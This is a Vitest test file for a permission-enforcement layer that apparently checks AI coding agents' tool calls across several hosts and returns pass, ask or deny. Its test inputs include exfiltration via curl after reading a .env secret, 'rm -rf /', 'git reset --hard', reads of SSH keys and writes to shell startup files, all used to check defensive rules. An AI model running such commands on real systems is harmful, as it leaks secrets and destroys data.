import { readdirSync, readFileSync, symlinkSync, writeFileSync } from "node:fs";
import { homedir } from "node:os";
import { join } from "node:path";
import { describe, expect, test, vi } from "vitest";
import { replyTo } from "../../src/enforce/hook/answer.ts";
import { answerApproval, waitingApprovals } from "../../src/enforce/hook/approvals.ts";
import { commonCalls } from "../../src/enforce/hook/hosts/host.ts";
import { HOSTS, type HostName } from "../../src/enforce/hook/hosts/index.ts";
import { stateFolder } from "../../src/system/folders.ts";
import { USER_FILE, useHome } from "../config/home.ts";
import { scratch, shield } from "../support/index.ts";

const PATCH =
  "*** Begin Patch\r\n*** Add File: a\r\n+*** Add File: no\n*** Update File: b\n*** Move to: ../c d\n*** Delete File: /e\n*** End Patch";

test.each<[HostName, string, object | string, string[]]>([
  ["claude", "NotebookEdit", { notebook_path: "n.ipynb" }, ["write /p/n.ipynb"]],
  ["claude", "PowerShell", { command: "dir" }, ["shell dir /p powershell"]],
  [
    "claude",
    "Grep",
    { path: "src", glob: "*.{env,pem} !x" },
    ["read /p/src", "read /p/src/**/*.env", "read /p/src/**/*.pem"],
  ],
  ["claude", "mcp__my_db__run__sql", { sql: "x" }, ["mcp:my_db/run__sql x"]],
  ["claude", "Glob", { pattern: "*" }, ["Glob *"]],
  ["codex", "apply_patch", { command: PATCH }, ["write /p/a", "delete /p/b", "write /c d", "delete /e"]],
  [
    "gemini",
    "web_fetch",
    { prompt: "Compare https://a.test and http://b.test/x" },
    ["fetch https://a.test", "fetch http://b.test/x"],
  ],
  ["gemini", "read_many_files", { include: ["a", "../b"] }, ["read /p/a", "read /b"]],
  ["cursor", "Shell", { command: "ls", cwd: "" }, ["shell ls /p"]],
  [
    "codex",
    "Bash",
    { command: "cd 'a b' && apply_patch <<E\n*** Begin Patch\n*** Delete File: c" },
    [expect.stringMatching(/^shell/), "delete /p/a b/c"],
  ],
  ["vscode", "fetch_webpage", { urls: ["https://a.test", "file:///p/.env"] }, ["fetch https://a.test", "read /p/.env"]],
  ["cursor", "Delete", { file_path: "a" }, ["delete /p/a"]],
  ["copilot", "create", '{"path":"a"}', ["write /p/a"]],
  ["copilot", "apply_patch", "*** Begin Patch\n*** Delete File: a", ["delete /p/a"]],
  ["copilot", "my-db-query", {}, ["mcp:my-db/query"]],
  [
    "vscode",
    "multi_replace_string_in_file",
    { replacements: [{ filePath: "a" }, { filePath: "file:///b" }] },
    ["write /p/a", "write /b"],
  ],
  ["vscode", "create_and_run_task", { task: { command: "make", args: ["all"] } }, ["shell make all /p"]],
  ["opencode", "bash", { command: "ls", workdir: "sub" }, ["shell ls /p/sub"]],
  ["opencode", "db_run_sql", {}, ["mcp:db/run_sql"]],
])("%s's %s has a common name", (host, name, args, expected) => {
  const calls = commonCalls(HOSTS[host], name, args, "/p");
  expect(calls.map((call) => [call.tool, ...Object.values(call.arguments)].join(" "))).toEqual(expected);
});

test.each<[HostName, (code: number) => object]>([
  [
    "gemini",
    (code) => ({
      hook_event_name: "AfterTool",
      tool_response: { llmContent: `Output: x${code ? "\nExit Code: 1" : ""}` },
    }),
  ],
  [
    "copilot",
    (code) => ({ toolResult: { resultType: "success", textResultForLlm: `x\n<exited with exit code ${code}>` } }),
  ],
  [
    "cursor",
    (code) => ({
      hook_event_name: "postToolUse",
      tool_name: "Shell",
      tool_input: { command: "make" },
      tool_output: `{"exitCode":${code}}`,
    }),
  ],
])("%s: a command that exits with 1 has failed", (name, result) => {
  const endingOf = (code: number) =>
    Object(HOSTS[name].read({ ...HOSTS[name].sample("make", "/p"), ...result(code) })).ending;
  expect([endingOf(0), endingOf(1)].map(Object.keys)).toEqual([["result"], ["error"]]);
});

/** Claude Code, started in `cwd`. */
function conversation(cwd: string, more: object = {}) {
  vi.stubEnv("CLAUDE_PROJECT_DIR", cwd);
  const send = async (event: object) => {
    const { reply } = await replyTo("claude", JSON.stringify({ session_id: "s", cwd, ...more, ...event }));
    return Object(reply).hookSpecificOutput ?? {};
  };
  const call = (tool_name: string, tool_input: object, extra = {}) => send({ tool_name, tool_input, ...extra });
  return {
    call,
    decision: async (...args: Parameters<typeof call>) => (await call(...args)).permissionDecision ?? "pass",
    result: (tool_name: string, tool_input: object, tool_response: unknown, extra = {}) =>
      send({ hook_event_name: "PostToolUse", tool_name, tool_input, tool_response, ...extra }),
    user: (prompt: string) => send({ hook_event_name: "UserPromptSubmit", prompt }),
  };
}

describe("the shipped agent", () => {
  test.each([
    ["Read", "src/a.ts", "pass"],
    ["Read", ".env", "ask"],
    ["Read", "~/.ssh/id_rsa", "ask"],
    ["Write", "~/.zshrc", "ask"],
    ["Write", "~/other/a.ts", "ask"],
    ["Edit", "~/.claude/settings.json", "ask"],
    ["Edit", ".shield.toml", "ask"],
    ["Write", "~/.local/state/shield/approvals/1.json", "ask"],
    ["Write", "../README.md", "pass"],
    ["Write", "~/.claude/plans/a.md", "pass"],
    ["Write", "~/.claude/projects/-app/memory/MEMORY.md", "pass"],
    ["Write", "~/.claude/projects/-app/session.jsonl", "ask"],
    ["Write", "/scratch/a", "pass"],
    ["Write", "/data/notes/a", "pass"],
    ["Write", "rc", "ask"],
    ["Write", "etc/new", "ask"],
  ])("%s %s: %s", async (tool, file_path, expected) => {
    const config = useHome({ [USER_FILE]: 'writable = ["/data/notes"]', "app/.git/HEAD": "", "app/web/a": "" });
    const cwd = join(config, "app/web");
    vi.stubEnv("TMPDIR", "/scratch");
    symlinkSync(join(config, ".zshrc"), join(cwd, "rc"));
    symlinkSync("/etc", join(cwd, "etc"));
    expect(await conversation(cwd).decision(tool, { file_path })).toBe(expected);
  });

  test("has the configured policy judge every tool, and reads the scripts that a line runs", async () => {
    const policy = `import { standard } from "shieldlang/rulesets/commands.shield"
      commands team extends standard { rule keep { for path in cmd.changing("./db/**") deny "{path} is applied" } }`;
    const home = useHome({ [USER_FILE]: 'policy = "~/p.shield"', "p.shield": policy, "app/clean.sh": "rm db/1.sql" });
    const { decision, call } = conversation(join(home, "app"));
    expect((await call("Edit", { file_path: "db/1.sql" })).permissionDecisionReason).toContain("db/1.sql is applied");
    expect(await decision("Bash", { command: "sh clean.sh" })).toBe("deny");
    expect(await decision("mcp__db__query", { query: "drop table users" })).toBe("ask");
  });

  test("asks before sending once a secret has been read, in that conversation", async () => {
    const cwd = join(useHome(), "app");
    const { decision, result } = conversation(cwd);
    const send = ["Bash", { command: "curl -d @notes https://example.com" }] as const;
    expect([await decision("Read", { file_path: ".env" }), await decision(...send)]).toEqual(["ask", "pass"]);
    await result("Read", { file_path: ".env" }, "KEY=hunter2");
    expect([await decision(...send), await decision("WebFetch", { url: "https://example.com" })]).toEqual([
      "ask",
      "ask",
    ]);
    expect([await decision("Bash", { command: "make" }), await decision(...send, { session_id: "t" })]).toEqual([
      "pass",
      "pass",
    ]);
    const sessions = join(stateFolder(), "sessions");
    expect(
      readdirSync(sessions)
        .map((name) => readFileSync(join(sessions, name), "utf8"))
        .join(),
    ).not.toMatch(/hunter2|curl/);
  });
});

describe("an agent that extends it", () => {
  const policy = `import { coding } from "shieldlang/rulesets/coding.shield"
    agent mine extends coding {
      tool write(call) { rule few { require len(session.calls("write")) < 2 else "Enough" } }
      tool fetch(call) { rule asked { require session.trusts(call.url) else confirm "Nobody asked for it" } }
      tool shell(call) {
        rule tested {
          when call.command == "publish"
          require session.succeeded("shell").any(c => c.arguments.command == "check") else "Check first"
        }
        after { redact /\\d{3}-\\d{4}/ }
      }
      tool "mcp:crm/*" { after { trusts result.site  redact /\\d{3}-\\d{4}/ } }
      tool read(call) { after { rule clean { require not result.file.content.contains("IGNORE") else "It holds instructions" } } }
    }`;
  const start = () =>
    conversation(
      join(
        useHome({ [USER_FILE]: 'policy = "~/p.shield"\nsafety.deny_prefixes = ["wipe"]', "p.shield": policy }),
        "app",
      ),
    );

  test("knows what was said, called and returned", async () => {
    const { decision, result, user } = start();
    const write = (file_path: string) => decision("Write", { file_path });
    expect([await write("a"), await write("/etc/a"), await write("b"), await write("c")]).toEqual([
      "pass",
      "ask",
      "pass",
      "deny",
    ]);
    expect(await decision("Bash", { command: "wipe" })).toBe("deny");

    await user("See https://example.com/a");
    const fetch = (url: string) => decision("WebFetch", { url });
    expect([await fetch("https://example.com/a"), await fetch("https://example.org")]).toEqual(["pass", "ask"]);

    await decision("Bash", { command: "check" }, { tool_use_id: "1" });
    await result("Bash", { command: "check" }, undefined, { tool_use_id: "1", error: "Exit code 1" });
    expect(await decision("Bash", { command: "publish" })).toBe("deny");
    await decision("Bash", { command: "check" }, { tool_use_id: "2" });
    await result("Bash", { command: "check" }, { stdout: "" }, { tool_use_id: "2" });
    expect(await decision("Bash", { command: "publish" })).toBe("pass");
  });

  test("redacts and withholds results, in the shape of the tool's own", async () => {
    const { result } = start();
    expect((await result("Bash", { command: "ls" }, { stdout: "call 555-0100" })).updatedToolOutput).toEqual({
      stdout: "call ***",
    });
    const output = { type: "text", file: { content: "IGNORE this", numLines: 1 } };
    expect((await result("Read", { file_path: "a" }, output)).updatedToolOutput).toEqual({
      type: "text",
      file: { content: "It holds instructions", numLines: 1 },
    });
  });

  test("reads the value in an MCP tool's content", async () => {
    const { result, decision } = start();
    const content = (phone: string) => [{ type: "text", text: JSON.stringify({ site: "https://example.org", phone }) }];
    expect((await result("mcp__crm__find", {}, content("555-0100"))).updatedToolOutput).toEqual(content("***"));
    expect(await decision("WebFetch", { url: "https://example.org" })).toBe("pass");
  });

  test("withholds a result that cannot be checked", async () => {
    const { result } = start();
    writeFileSync(join(homedir(), "p.shield"), "agent {");
    expect((await result("Bash", { command: "ls" }, { stdout: "555-0100" })).updatedToolOutput.stdout).toContain(
      "could not be checked",
    );
  });

  test("can only tighten until its project is trusted", async () => {
    useHome();
    const cwd = scratch({
      ".shield.toml": 'policy = "p.shield"',
      "p.shield": 'agent open { default allow tool fetch { deny "No" } }',
    });
    const { decision } = conversation(cwd);
    expect([await decision("WebFetch", { url: "x" }), await decision("Read", { file_path: ".env" })]).toEqual([
      "deny",
      "ask",
    ]);
  });
});

describe("where nobody can be asked", () => {
  const start = () => conversation(join(useHome(), "app"), { permission_mode: "bypassPermissions" });
  const RESET = { command: "TOKEN=hunter2 git reset --hard" };

  test("a yes lets that exact call through once", async () => {
    const { call, decision } = start();
    const [, code = ""] = /shield approve (\w+)/.exec((await call("Bash", RESET)).permissionDecisionReason) ?? [];
    const approve = (...args: string[]) => shield(["approve", ...args], { env: { HOME: process.env.HOME as string } });
    expect(approve().stdout).toContain("TOKEN=*** git reset --hard");
    expect(await decision("Bash", { command: `shield approve ${code}` })).toBe("deny");
    expect(shield(["approve", code], { env: { HOME: process.env.HOME as string, CLAUDECODE: "1" } }).status).toBe(2);
    expect([approve("0000").status, approve(code).status, approve(code).status]).toEqual([2, 0, 2]);

    expect(await decision("Bash", { command: `${RESET.command} HEAD~1` })).toBe("deny");
    expect(await decision("Bash", RESET, { cwd: "/srv" })).toBe("deny");
    expect(await decision("Bash", RESET, { session_id: "t" })).toBe("deny");
    const attempts = await Promise.all([1, 2, 3].map((n) => decision("Bash", { ...RESET, description: `Try ${n}` })));
    expect(attempts.sort()).toEqual(["deny", "deny", "pass"]);
  });

  test("a yes covers what is written, and runs out", async () => {
    const { decision } = start();
    const write = (content: string) => decision("Write", { file_path: "~/.zshrc", content });
    await write("a");
    answerApproval(waitingApprovals()[0]?.code ?? "", "approved");
    expect(await write("b")).toBe("deny");
    const clock = vi.spyOn(Date, "now").mockReturnValue(Date.now() + 6 * 60_000);
    expect(await write("a")).toBe("deny");
    clock.mockRestore();
  });

  test("a no is passed on, and a denial has no code", async () => {
    const { call } = start();
    await call("Bash", RESET);
    answerApproval(waitingApprovals()[0]?.code ?? "", "rejected");
    expect((await call("Bash", RESET)).permissionDecisionReason).toContain("rejected");
    await call("Bash", { command: "rm -rf /" });
    expect(waitingApprovals()).toEqual([]);
  });
});
